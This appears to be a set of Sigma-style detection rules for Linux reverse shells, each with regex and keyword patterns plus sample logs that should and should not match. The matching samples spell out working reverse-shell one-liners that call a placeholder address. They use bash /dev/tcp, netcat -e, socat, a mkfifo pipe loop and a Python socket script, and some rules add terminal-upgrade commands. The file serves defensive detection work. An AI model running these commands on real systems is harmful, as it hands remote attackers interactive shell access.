title: Shell tied to a network socket
id: 1866174f-46d3-48ac-a98f-f9c2501c0542
description: Bash opens a connection when it is given a path under /dev/tcp. With a shell's input on it, the other end has the host.
author: Lymer
tags: [attack.execution, attack.t1059.004]
logsource: {product: linux, category: command_text}
detection:
  socket:
    CommandLine|contains: ['/dev/tcp/', '/dev/udp/']
  shell:
    CommandLine|contains: ['sh -i', '0>&1', '0<&', '<&1', 'sh <&', 'while read']
  condition: socket and shell
level: critical
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/bin/bash -c bash -i >& /dev/tcp/203.0.113.9/443 0>&1'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/bin/bash -c echo > /dev/tcp/db/5432'
---
title: Netcat or socat handed a shell to the network
id: dfabdb6a-fd40-4cfe-ac93-95e036348715
description: These options connect a shell to whoever is at the other end.
author: Lymer
tags: [attack.execution, attack.t1059.004]
logsource: {product: linux, category: command_text}
detection:
  selection:
    ImageRole: relay
    CommandLine|re|i: '( -[a-z]*[ec]| --(sh-)?exec)[ =]+["'']?(/usr)?(/bin/)?(ba|da|z|a)?sh\b|(exec|system):["'']?(/usr)?(/bin/)?(ba|da|z|a)?sh\b'
  condition: selection
level: critical
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/nc -e /bin/sh 203.0.113.9 443'
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/socat tcp:203.0.113.9:443 exec:bash,pty,stderr'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/nc -z shop 443'
---
title: Shell piped to and from a network tool
id: e2f03e3e-fa03-464d-8c05-4561894bc9b6
description: A named pipe closes the loop between a shell and a netcat that cannot start one itself.
author: Lymer
tags: [attack.execution, attack.t1059.004]
logsource: {product: linux, category: command_text}
detection:
  pipe:
    CommandLine|contains: ['mkfifo ', 'mknod ']
  tool:
    CommandLine|re: '\b(nc|ncat|netcat|telnet|s_client) '
  shell:
    CommandLine|re: '[ /|](ba|da)?sh( -i| *[<|]| [012][<>])'
  condition: pipe and tool and shell
level: critical
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/bin/sh -c mkfifo /tmp/p; cat /tmp/p | sh -i 2>&1 | nc 203.0.113.9 443 > /tmp/p'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/bin/sh -c mkfifo /run/feed; nc -l 9000 > /run/feed'
---
title: One-line script tied a shell to a socket
id: 594240fa-6f0c-403a-91f4-69b4bdc3d86e
description: A few statements in any scripting language open a connection and give it a shell.
author: Lymer
tags: [attack.execution, attack.t1059]
logsource: {product: linux, category: command_text}
detection:
  socket:
    CommandLine|contains: ['socket.socket', 'fsockopen', 'TCPSocket', 'use Socket', 'IO::Socket', '/inet/tcp/', 'net.connect', 'net.Socket', 'socket.tcp']
  shell:
    - CommandLine|contains: ['dup2', 'pty.spawn', 'sh -i', 'popen', 'proc_open', '|& getline']
    - CommandLine|re: '["'']/bin/(ba)?sh["'']'
  condition: socket and shell
level: critical
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/python3 -c import socket,os,pty;s=socket.socket();s.connect(("203.0.113.9",443));os.dup2(s.fileno(),0);pty.spawn("sh")'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/bin/sh -c python3 -c "import socket;socket.socket().connect((''db'',5432))"'
---
title: Bare shell upgraded to a terminal
id: 6f80dfed-b3e5-4eb9-ae4b-ad94bd58f1cc
description: A shell from an exploit has no terminal, which su and sudo need. These commands make one.
author: Lymer
tags: [attack.execution, attack.t1059.004]
logsource: {product: linux, category: command_text}
detection:
  selection:
    - CommandLine|contains|all: ['pty', '.spawn(', 'sh']
      ImageRole: interpreter
    - ImageName: script
      CommandLine|contains: '/dev/null'
      CommandLine|re: '[ /](ba)?sh( -i)?( -q)?( /dev/null)?$'
  condition: selection
level: high
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/python3 -c import pty; pty.spawn("/bin/bash")'
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/script -qc /bin/bash /dev/null'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/script -qc make /dev/null'
---
title: Shell made a network connection
id: a820f57b-c150-46ba-856a-7037a92c57ae
description: A shell has no network code but /dev/tcp, which is how a reverse shell calls home.
author: Lymer
tags: [attack.execution, attack.t1059.004]
logsource: {product: linux, category: network_connection}
detection:
  selection:
    ImageRole: shell
    Initiated: 'true'
  filter_local:
    DestinationIp|cidr: ['127.0.0.0/8', '::1/128']
  filter_directory:
    DestinationPort: [0, 53, 88, 389, 636]
  condition: selection and not 1 of filter_*
falsepositives:
  - A script that waits for a port to open.
level: medium
cases:
  match:
    - log: |
        type=SYSCALL msg=audit(1772442847.120:7): syscall=connect uid=0 exe="/usr/bin/bash"
        type=SOCKADDR msg=audit(1772442847.120:7): saddr={ laddr=203.0.113.9 lport=443 }
  ignore:
    - log: |
        type=SYSCALL msg=audit(1772442847.120:7): syscall=connect uid=0 exe="/usr/bin/bash"
        type=SOCKADDR msg=audit(1772442847.120:7): saddr={ laddr=192.0.2.2 lport=53 }
---
title: Interactive shell started by a script or network tool
id: 2675f8af-54ac-421b-ac35-f52e8c95f497
description: People get their shells from a terminal or sshd. A backdoor starts its own.
author: Lymer
tags: [attack.execution, attack.t1059.004]
logsource: {product: linux, category: process_creation}
detection:
  selection:
    - ParentImageRole: relay
      ImageRole: shell
    - ParentImageRole: interpreter
      ImageRole: shell
      CommandLine|endswith: 'sh -i'
  condition: selection
level: medium
cases:
  match:
    - log: '{"process_exec":{"process":{"pid":7,"uid":1000,"binary":"/bin/sh","arguments":"-i"},"parent":{"binary":"/usr/bin/perl"}}}'
  ignore:
    - log: '{"process_exec":{"process":{"pid":7,"uid":1000,"binary":"/bin/sh","arguments":"-c ls"},"parent":{"binary":"/usr/bin/perl"}}}'
